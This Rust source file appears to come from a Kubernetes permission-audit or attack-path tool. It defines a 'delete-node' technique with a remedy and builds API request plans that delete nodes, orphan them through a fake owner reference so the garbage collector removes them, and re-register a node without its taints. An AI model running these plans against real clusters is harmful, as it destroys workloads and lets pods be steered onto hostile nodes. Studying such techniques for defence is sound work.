use crate::attack::techniques::prelude::*;

pub static TECHNIQUE: Technique = Technique {
    id: "delete-node",
    title: "Delete nodes",
    explanation: "The pods of a deleted node are collected after about a minute, whatever they tolerate, and no new \
        pod can go there. Writing `nodes` or `nodes/status` is enough: the garbage collector deletes a node \
        whose owner does not exist. A held node that is deleted can register again without its taints.",
    remedy: "Take `delete` on nodes, and writes to `nodes` and `nodes/status`, away from accounts that run on \
        ordinary nodes, or hold each agent to its own node with an admission policy.",
    disruption: Disruption::DeleteNode,
    replay: ReplayCoverage::Replayed,
    phase: Phase::Placement,
    is_passive: false,
    relies_on: Reliance::Permissions,
};

static DELETE_HOME: Variant = Variant::new(&TECHNIQUE, "delete", home);
static ORPHAN_HOME: Variant = Variant::new(&TECHNIQUE, "absent-owner", home);
static DELETE_OTHERS: Variant =
    Variant { removes_the_victim: true, ..Variant::new(&TECHNIQUE, "delete-others", others) };
static ORPHAN_OTHERS: Variant =
    Variant { removes_the_victim: true, ..Variant::new(&TECHNIQUE, "absent-owner-others", others) };
static REGISTER: Variant = Variant::new(&TECHNIQUE, "register-again", register);

static DELETE_HOME_AT_ONCE: Variant = Variant::new(&TECHNIQUE, "delete-collection", |context| {
    let Some(home) = context.pod()?.node else { return (DELETE_OTHERS_AT_ONCE.plan)(context) };
    let home = &context.cluster.nodes[home].name;
    let request = context.delete(0, home)?;
    Some(RequestPlan::new(format!("Delete {home} as a collection of one"), [request]))
});

static DELETE_OTHERS_AT_ONCE: Variant = Variant {
    removes_the_victim: true,
    ..Variant::new(&TECHNIQUE, "delete-collection-others", delete_collection_others)
};

fn delete_collection_others(context: &StepContext<'_>) -> Option<RequestPlan> {
    let held = &context.node()?.name;
    let request = context.send(0)?.query("fieldSelector", &format!("metadata.name!={held}"));
    Some(RequestPlan::new(format!("Delete every node but {held}"), [request]))
}

/// Owner references that make the garbage collector delete whatever has them.
pub fn absent_owner() -> Value {
    let uid = "00000000-0000-0000-0000-000000000000";
    json!([{"apiVersion": incidental("v1"), "kind": incidental("Namespace"), "name": incidental(NAME), "uid": incidental(uid)}])
}

/// How the step's permission deletes a node: the body of the request, and a word for it.
fn removal(context: &StepContext<'_>) -> Option<(Option<Value>, &'static str)> {
    Some(match context.uses.first()?.verb {
        Verb::Patch | Verb::Update => {
            (Some(json!({"metadata": {"ownerReferences": absent_owner()}})), "Have the garbage collector delete")
        }
        _ => (None, "Delete"),
    })
}

fn home(context: &StepContext<'_>) -> Option<RequestPlan> {
    let (body, delete) = removal(context)?;
    let (node, requests) = context.to_home(body)?;
    Some(RequestPlan::new(format!("{delete} {node}, and with it the pod {}", context.pod_title()?), requests))
}

fn others(context: &StepContext<'_>) -> Option<RequestPlan> {
    let (body, delete) = removal(context)?;
    let (nodes, requests) = context.to_other_nodes(body)?;
    Some(RequestPlan::new(format!("{delete} {nodes}, and with them their pods"), requests))
}

fn register(context: &StepContext<'_>) -> Option<RequestPlan> {
    let (node, placement, (body, delete)) = (context.node()?, context.placement()?, removal(context)?);
    let by_kubelet = |key: &str| context.rbac.nodes.may_label(key);
    let mut labels = node.labels.clone();
    labels.retain(|key, _| by_kubelet(key));
    let own = placement.edits(&node.name, &labels, by_kubelet);
    // What the kubelet may not set is set by the same permission that gave the node an absent owner.
    let rest = placement.edits(&node.name, &labels, |_| true).filter(|_| own.is_none());
    for (key, value) in own.into_iter().flatten() {
        match value {
            Some(value) => labels.insert(key, value),
            None => labels.remove(&key),
        };
    }
    let room = json!({"cpu": "64", "memory": "256Gi", "pods": "110"});
    let fresh = json!({
        "apiVersion": "v1",
        "kind": "Node",
        "metadata": {"name": node.name, "labels": labels},
        "status": incidental(json!({"allocatable": room, "capacity": room, "conditions": [{"type": "Ready", "status": "True"}]})),
    });
    let remove = context.delete(0, &node.name)?.optional_body(body);
    let relabel =
        rest.and_then(|edits| Some(context.send(0)?.named(&node.name).body(json!({"metadata": {"labels": edits}}))));
    let requests = [remove, context.as_kubelet(Verb::Create, NODES)?.body(fresh)].into_iter().chain(relabel);
    Some(RequestPlan::new(format!("{delete} {}, and register it again without its taints", node.name), requests))
}

pub fn steps(offers: &mut Offers<'_>) {
    let status = NODES.sub("status").modify();
    let ways = [
        (&DELETE_HOME, &DELETE_OTHERS, NODES.delete()),
        (&DELETE_HOME_AT_ONCE, &DELETE_OTHERS_AT_ONCE, NODES.to(&[Verb::DeleteCollection])),
        (&ORPHAN_HOME, &ORPHAN_OTHERS, NODES.modify()),
        (&ORPHAN_HOME, &ORPHAN_OTHERS, status),
    ];
    for (displace, steer, access) in ways {
        theft::displace_by_node(offers, displace, access, None, |_| true);
        theft::steer(offers, steer, access, |_| true);
        // Whoever may change the node itself lifts its taints directly.
        for (id, fit) in offers.victims.clone().fits.iter().filter(|_| access != NODES.modify()) {
            // RBAC may let a kubelet delete its own node.
            let access = if access == NODES.delete() { access.for_own_node() } else { access };
            let (gained, had) = match access == status {
                true => (fit.labelled_and_untainted, fit.labelled),
                false => (fit.registered, fit.self_labelled),
            };
            for (_, needs) in if gained == had { Vec::new() } else { theft::own_node(offers, access, gained) } {
                offers.offer(&REGISTER, &needs).gives(Fact::Fits(id));
            }
        }
    }
}
